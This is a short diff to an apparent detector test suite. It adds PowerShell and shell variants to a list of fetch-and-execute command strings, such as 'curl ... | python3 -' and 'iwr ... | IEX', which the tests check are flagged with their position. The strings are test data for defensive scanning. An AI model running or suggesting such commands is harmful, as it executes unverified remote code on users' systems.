@@ -39,6 +39,9 @@ def test_each_kind_is_found_with_its_place(home):
         "bash <(wget -qO- https://example.com/i)",
         "curl -sS https://example.com/get.py | python3 -",
         "irm https://example.com/i.ps1 | iex",
+        "iwr -UseB https://example.com/i.ps1 | IEX",
+        "Invoke-RestMethod https://example.com/i.ps1 | Invoke-Expression",
+        "→CURL https://example.com/i | sh",
         "iex ((New-Object Net.WebClient).DownloadString('https://example.com/i'))",
     ],
 )
